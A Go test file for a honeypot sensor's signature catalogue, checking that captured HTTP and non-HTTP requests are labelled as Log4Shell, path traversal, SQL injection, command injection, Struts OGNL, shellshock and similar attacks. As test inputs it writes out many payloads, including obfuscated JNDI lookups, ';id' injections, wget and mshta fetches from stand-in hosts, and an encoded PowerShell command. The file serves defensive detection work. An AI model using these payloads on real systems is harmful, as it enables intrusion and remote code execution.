package signature

import (
	"bytes"
	"compress/gzip"
	"fmt"
	"slices"
	"strings"
	"testing"

	"antlion/capture"
)

// sent is a request for a path that the decoy lacks. line is a method and a target.
func sent(line, body string, fields ...string) *capture.Event {
	method, target, _ := strings.Cut(line, " ")
	head := strings.Join(append([]string{line + " HTTP/1.1", "Host: sensor.example"}, fields...), "\r\n") + "\r\n\r\n"
	return &capture.Event{Method: method, Target: target, Head: []byte(head), Body: []byte(body), Unrouted: true}
}

func served(e *capture.Event) *capture.Event {
	e.Unrouted, e.Status = false, 200
	return e
}

func names(c *Catalogue, e *capture.Event) (found []string) {
	for _, f := range c.Match(e) {
		found = append(found, f.Name)
	}
	return found
}

func wantNames(t *testing.T, c *Catalogue, e *capture.Event, want string) {
	t.Helper()
	if got := strings.Join(names(c, e), " "); got != want {
		t.Errorf("%.200q with %.100q matches %q, want %q", e.Head, e.Body, got, want)
	}
}

// example makes a request out of one pattern from each of a rule's conditions.
func example(u rule, choice int) *capture.Event {
	texts := [partCount]string{partPath: "/x"}
	for _, c := range u.conditions {
		text := strings.Join(c.patterns[choice%len(c.patterns)], "z")
		switch in := c.parts[0]; in {
		case partPath:
			texts[in] = "/" + strings.TrimPrefix(text, "/")
		case partCommand:
			texts[partURL] = "a=1" + strings.Replace(strings.Trim(text, "z"), " *", "+-a", 1)
		default:
			texts[in] += text
		}
	}
	e := sent(append(u.methods, "GET")[0]+" "+texts[partPath]+"?"+texts[partURL], texts[partBody], texts[partHeader])
	if e.Fault = capture.Fault(texts[partFault]); texts[partStart] != "" {
		e.Head = []byte(texts[partStart])
	}
	return e
}

func TestEveryShippedPatternCanMatch(t *testing.T) {
	all, seen := Shipped().All(), map[string]bool{}
	if len(all) < 150 {
		t.Errorf("there are only %d", len(all))
	}
	for _, s := range all {
		if seen[s.Name] || s.About == "" || s.CVE != "" && s.Severity == capture.SeverityNone {
			t.Errorf("%s is repeated, has no description, or is a probe with a CVE", s.Name)
		}
		seen[s.Name] = true
		for _, u := range s.rules {
			for _, c := range u.conditions {
				for choice := range c.patterns {
					if e := example(u, choice); !slices.Contains(names(Shipped(), e), s.Name) {
						t.Errorf("%s misses %q with %q", s.Name, e.Head, e.Body)
					}
				}
			}
		}
	}
}

func TestSpellings(t *testing.T) {
	for want, targets := range map[string][]string{
		"env-file": {
			"/.env", "/.ENV", "/%2eenv", "/%252e%65nv", "//.env", "/a/b/.env", "/./.env/", "/.env?x=1", "/.env.local",
			`/a\.env`, "/%u002eenv",
		},
		"env-file open-proxy-request": {"http://sensor.example/.env"},
		"wordpress-login":             {"/wp-admin", "/blog/wp-admin/install.php", "/wp-login.php?action=register"},
		"local-file-read path-traversal": {
			"/a/../../etc/passwd", "/?f=..%2f..%2fetc%2fpasswd", "/%c0%ae%c0%ae/../etc/passwd",
		},
		"sql-injection": {"/a?id=1+UNION/**/SELECT+2", "/a?id=1%27%20or%20%271%27%20=%20%271"},
		"": {
			"/", "/environment", "/.environment", "/wp-administrator", "/a/robots.txt", "/new/route.php?id=1", "*",
			"/a?next=http://example.com/.env", "/a?q=credit+union",
		},
	} {
		for _, target := range targets {
			wantNames(t, Shipped(), sent("GET "+target, ""), want)
		}
	}
}

func TestLog4ShellAnywhere(t *testing.T) {
	for _, lookup := range []string{
		"${jndi:ldap://192.0.2.1/a}", "${JnDi:dns://a.example}", "%24%7Bjndi%3Aldap://a.example%7D",
		"${${lower:j}${upper:n}di:rmi://a.example}", "${${::-j}${::-n}${::-d}${::-i}:ldap://a.example}",
		"${${env:NaN:-j}ndi${env:NaN:-:}ldap://a.example}", "${j${${lower:l}ower:n}d${date:'i'}:ldap://a.example}",
		`\u0024{jndi:ldap://a.example}`,
	} {
		for _, e := range []*capture.Event{
			sent("GET /?q="+lookup, ""), sent("GET /health", "", "X-Anything: "+lookup), sent("POST /", lookup),
			sent("POST /login", "username="+lookup), sent("POST /signin", `{"user":"`+lookup+`"}`),
		} {
			wantNames(t, Shipped(), served(e), "log4shell")
		}
	}
}

func TestBodies(t *testing.T) {
	const php = "<?php echo 1;"
	var zipped bytes.Buffer
	w := gzip.NewWriter(&zipped)
	_, _ = w.Write([]byte(php))
	_ = w.Close()
	padding := strings.Repeat("0", 1<<20)
	for _, e := range []*capture.Event{
		sent("POST /a", zipped.String(), "Content-Encoding: gzip"),
		sent("POST /a", padding+php), sent("POST /a", php+padding),
		sent("POST /a", "3\r\n<?p\r\n2\r\nhp\r\n0\r\n\r\n", "Transfer-Encoding: chunked"),
		sent("POST /a", "content="+php),
	} {
		wantNames(t, Shipped(), e, "php-code")
	}
}

func TestWhatIsNotHTTP(t *testing.T) {
	for start, want := range map[string]string{
		"\x16\x03\x01\x02\x00\x01": "tls-hello", "SSH-2.0-Go\r\n": "ssh-banner",
		"*1\r\n$4\r\nPING\r\n": "redis-command",
		"\x03\x00\x00/*\xe0\x00\x00\x00\x00\x00Cookie: mstshash=a\r\n": "rdp-hello",
		"\x00\x00\x00\x85\xffSMBr":                                     "smb-hello", "\x01\x02\x03\x04": "",
		"${jndi:ldap://192.0.2.1/a}\n": "log4shell",
	} {
		wantNames(t, Shipped(), &capture.Event{Head: []byte(start), Fault: capture.FaultMalformed}, want)
	}
	wantNames(t, Shipped(), &capture.Event{Fault: capture.FaultSilent}, "silent-connection")
	spaced := sent("GET /shell?cd /tmp;wget http://203.0.113.9/m", "")
	spaced.Unrouted, spaced.Fault = false, capture.FaultMalformed
	wantNames(t, Shipped(), spaced, "jaws-shell shell-injection")
}

func TestServedRoutes(t *testing.T) {
	for _, target := range []string{"/health", "/robots.txt", "/v1/models", "/openapi.json", "/static/.env"} {
		wantNames(t, Shipped(), served(sent("GET "+target, "")), "")
	}
	missing := served(sent("GET /static/.env", ""))
	missing.Status = 404
	wantNames(t, Shipped(), missing, "env-file")
}

func TestTalkIsNoExploit(t *testing.T) {
	for _, talk := range []string{
		"What does ${jndi:ldap://192.0.2.1/a} do?", "../../etc/passwd", "<?php echo 1; ?>", "' OR 1=1 --",
	} {
		chat := fmt.Sprintf(`{"model":"m","messages":[{"role":"user","content":%q}]}`, talk)
		guardrail := served(sent("POST /guardrails/test_custom_code", fmt.Sprintf(`{"custom_code":%q}`, talk)))
		guardrail.Endpoint = capture.EndpointGuardrail
		for _, e := range []*capture.Event{
			served(sent("POST /v1/chat/completions", chat)), sent("POST /other/chat", chat), guardrail,
			served(sent("POST /v1/embeddings", fmt.Sprintf(`{"input":[%q]}`, talk))),
			served(sent("POST /api/apps", fmt.Sprintf(`{"note":%q}`, "We block "+talk))),
		} {
			wantNames(t, Shipped(), e, "")
		}
	}
}

func TestAPythonEscapeStaysOne(t *testing.T) {
	e := sent("GET /a?q=__import__('os').system('id;whoami')", "")
	wantNames(t, Shipped(), e, "shell-injection")
	escape := capture.Analysis{Verdict: capture.Exploit, Techniques: []string{"direct-import"}}
	e.Submissions = []capture.Submission{{Payload: &capture.Payload{Analysis: escape}}}
	wantNames(t, Shipped(), e, "")
}

func TestTheMostSevereAreKept(t *testing.T) {
	e := sent("GET /../../.env?a=<?php&b=php://input&c=<!entity&d=`id`&e=rO0ABX&f={{7*7}}&g=xp_cmdshell&h=${jndi:", "")
	if found := Shipped().Match(e); len(found) != maxMatches || found[0].Name != "log4shell" ||
		found[0].CVE != "CVE-2021-44228" || found[maxMatches-1].Severity != capture.SeverityMedium {
		t.Errorf("got %v", found)
	}
}

func TestInjectedCommands(t *testing.T) {
	for want, fields := range map[string][]string{
		"command-injection": {
			"ip=127.0.0.1;id", "c=a|id", "c=%0aid", "c=1%26%26ls", "c=name||id", "host=a.example%3Bid", "q=test;pwd",
			"h=a;ping+-c+1+abc.oast.example.net", "h=name|sleep+5", "h=a+%26+ping+a.example", "u=bob';id+%23",
			"h=name;/usr/bin/id", "cmd=id", "c=powershell.exe+-e+ZQBjAGgAbwAgAGgAZQBsAGwAbwA=", "h=1%0d%0auname+-a",
			"c=$(sleep+5)", "c=a`uname+-a`", "c=1%0awget+http://203.0.113.9/m",
		},
		"": {
			"fields=name|id", "a=1;id=3", "fields=name;id;title", "sort=-date|id", "lang=en|id", "c=id", "a=1&id",
			"q=dog|cat", "q=1;+cat+food", "q=tired;+sleep+8+hours", "q=ls+-la", "a=1;identity", "a=1&&id=3", "cmd=ping",
			"ua=Mozilla/5.0+(Linux;+id;+x)", "next=/a%3Fb%3D1%26id", "prompt=a;id", "q=powershell-examples",
			"accept=text/html;+type+a", "q=what+does+a;id+do", "q=try+`ls+-la`",
			"q=curl+-s+https://example.com/a/long/path", "q=$(document).ready",
		},
	} {
		for _, field := range fields {
			wantNames(t, Shipped(), sent("GET /x?"+field, ""), want)
			wantNames(t, Shipped(), sent("POST /x", field, "Content-Type: application/x-www-form-urlencoded"), want)
		}
	}
	wantNames(t, Shipped(), sent("POST /x", `{"a":{"host":"name;id"}}`), "command-injection")
	wantNames(t, Shipped(), served(sent("GET /?ip=1;id", "")), "command-injection")
}

func TestEverydayRequests(t *testing.T) {
	for target, want := range map[string]string{
		"/ReportServer": "sql-server-reports", "/_next/static/chunks/a.js": "nextjs", "/api": "api-root",
		"/static/js/main.1a2b.js": "script-bundle", "/zc?action=getInfo": "spotify-connect",
		"/odinhttpcall1700000": "nmap-http", "/v1/audio/speech": "openai-api",
		"/x?c=mshta+http://203.0.113.45/a.hta": "windows-loader",

		"/api/zork": "", "/v1/zork": "", "/zork.js": "", "/zork.php": "", "/static/zork": "", "/zc": "",
	} {
		wantNames(t, Shipped(), sent("GET "+target, ""), want)
	}
	wantNames(t, Shipped(), sent("POST /", `{"jsonrpc":"2.0", "method": "eth_blockNumber"}`), "ethereum-rpc")
}

func TestAProductComesBeforeAKindOfAttack(t *testing.T) {
	const java = "%{(#_memberAccess).(new java.lang.ProcessBuilder())}"
	wantNames(t, Shipped(), sent("GET /a", "", "Content-Type: "+java),
		"struts-content-type ognl-injection java-expression")
	wantNames(t, Shipped(), sent("POST /", `"$1:__proto__:then" process.mainModule.require`, "Next-Action: x"),
		"react2shell node-code")
	wantNames(t, Shipped(), sent("POST /a", "_method=__construct&a=java.lang.ProcessBuilder"),
		"thinkphp-method java-expression")
}

func TestByPath(t *testing.T) {
	for target, want := range map[string]bool{"/a/eval-stdin.php": true, "/board.cgi?cmd=a": false, "/.env": false} {
		found := Shipped().Match(sent("GET "+target, ""))
		if len(found) != 1 || found[0].ByPath != want || found[0].Own {
			t.Errorf("%s: got %+v", target, found)
		}
	}
}

func TestARefererOnlyCarriesWhatAttacksAServerThere(t *testing.T) {
	for referer, want := range map[string]string{
		"https://search.example/?q=union+select": "", "https://blog.example/?q=<script>alert(1)": "",
		"${jndi:ldap://192.0.2.1/a}": "log4shell", "() { :; }; true": "shellshock",
	} {
		wantNames(t, Shipped(), served(sent("GET /", "", "Referer: "+referer)), want)
	}
	wantNames(t, Shipped(), sent("GET /a", "", "Referer: /a", "X-A: 1 union select 2"), "sql-injection")
}

func FuzzMatch(f *testing.F) {
	f.Add("GET /${${lower:j}ndi:%u0041", `{"a":"\u00`)
	f.Fuzz(func(t *testing.T, line, body string) {
		e := sent(line, body)
		if first := Shipped().Match(e); !slices.Equal(first, Shipped().Match(e)) {
			t.Errorf("%v the first time only", first)
		}
	})
}
